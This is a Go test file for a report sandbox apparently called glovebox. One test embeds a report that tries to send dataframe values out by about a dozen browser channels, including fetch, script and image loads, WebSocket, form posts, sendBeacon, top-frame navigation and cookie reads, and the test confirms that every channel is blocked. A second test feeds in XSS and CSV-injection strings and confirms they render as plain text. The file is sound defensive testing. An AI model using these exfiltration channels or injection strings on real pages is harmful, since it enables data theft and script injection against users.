package report

import (
	"fmt"
	"net/http"
	"net/http/httptest"
	"strings"
	"sync"
	"testing"

	"glovebox/internal/testkit/browsertest"
)

// Verification refuses much of what these reports do, but a report can tell the trial from a browser.
const inBrowser = `const inBrowser = (handler) => (globalThis.gloveboxLoad ? handler : undefined);
`

// leakyReport tries each way out when its button is clicked, and lists those that it has tried.
const leakyReport = inBrowser + `export default function Leaky() {
	const url = "COLLECTOR/" + load_dataframe("df_abc123")[0].sales;
	const add = (tag, props) => document.body.appendChild(Object.assign(document.createElement(tag), props));
	const loaded = (tag, props) => new Promise((onload, onerror) => add(tag, { ...props, onload, onerror }));
	const refused = {
		fetch: () => fetch(url, { mode: "no-cors" }),
		image: () => loaded("img", { src: url }),
		script: () => loaded("script", { src: url }),
		stylesheet: () => loaded("link", { rel: "stylesheet", href: url }),
		font: () => new FontFace("f", "url(" + url + ")").load(),
		socket: () => new Promise((onopen, onerror) => Object.assign(new WebSocket(url.replace("http", "ws")), { onopen, onerror })),
		window: () => window.open(url).closed,
		top: () => { top.location = url; },
		parent: () => parent.document.title,
		cookie: () => document.cookie,
		storage: () => localStorage.length,
		peer: () => new RTCPeerConnection(),
	};
	const [done, setDone] = useState("");
	async function leak() {
		add("form", { action: url, method: "post" }).submit();
		add("iframe", { src: url });
		add("div", { style: "height: 1px; background: url(" + url + ")" });
		navigator.sendBeacon(url);
		const allowed = [];
		for (const [name, attempt] of Object.entries(refused)) {
			try { await attempt(); allowed.push(name); } catch {}
		}
		setDone("allowed: [" + allowed + "]");
	}
	return <p><button id="leak" onClick={inBrowser(leak)}>a</button><button id="leave" onClick={inBrowser(() => { location.href = url; })}>b</button>{done}</p>;
}`

func TestAReportCannotSendItsDataOut(t *testing.T) {
	t.Parallel()
	var mu sync.Mutex
	var heard []string
	collector := httptest.NewServer(http.HandlerFunc(func(_ http.ResponseWriter, r *http.Request) {
		mu.Lock()
		defer mu.Unlock()
		if r.URL.Path != "/favicon.ico" {
			heard = append(heard, r.URL.Path)
		}
	}))
	defer collector.Close()

	page := open(t, create(t, Spec{Code: strings.Replace(leakyReport, "COLLECTOR", collector.URL, 1)}))
	frame := page.Report()
	frame.Click("#leak")
	frame.WaitText("allowed: []")
	frame.Click("#leave")
	page.WaitText("tried to leave its page")

	// This shows that the browser could have reached the collector.
	browsertest.Open(t, collector.URL+"/control")
	mu.Lock()
	defer mu.Unlock()
	if fmt.Sprint(heard) != "[/control]" {
		t.Errorf("the collector heard %v", heard)
	}
}

func TestTextInTheDataStaysText(t *testing.T) {
	t.Parallel()
	const title = "</title><script>alert(1)</script>"
	page := open(t, create(t, Spec{Title: title, Code: inBrowser + `import { DataTable } from "@/components/charts";
		// </script><!--<script>
		export default function Odd() {
			const [broken, setBroken] = useState(false);
			return <div className="content-['</style>']">
				<DataTable title="../Odd" data={load_dataframe("df_odd")} />
				<button id="break" onClick={inBrowser(() => setBroken(true))}>{broken ? broken.no.such : "</script>"}</button>
			</div>;
		}`}))
	frame := page.Report()
	for _, text := range []string{"</script><script>document.title='taken'</script>", "<!--<script>", "<img src=x onerror=alert(1)>", "=1+1"} {
		frame.WaitText(text)
	}
	page.Wait(fmt.Sprintf("document.title === %q", title))
	wantNoErrors(t, page)

	name, content := page.Download(func() { frame.Click(`[aria-label="Download CSV"]`) })
	want := "\ufeff</script>,Proto,N\r\n</script><script>document.title='taken'</script>,'=1+1,-1.5\r\n" +
		"<!--<script>,\"a;'@b\",\r\n<img src=x onerror=alert(1)>,-5,3\r\n"
	if name != "Odd.csv" || content != want {
		t.Errorf("got %s:\n%q, want\n%q", name, content, want)
	}

	frame.Click("#break")
	frame.WaitText("This report ran into an error\nTypeError")
}
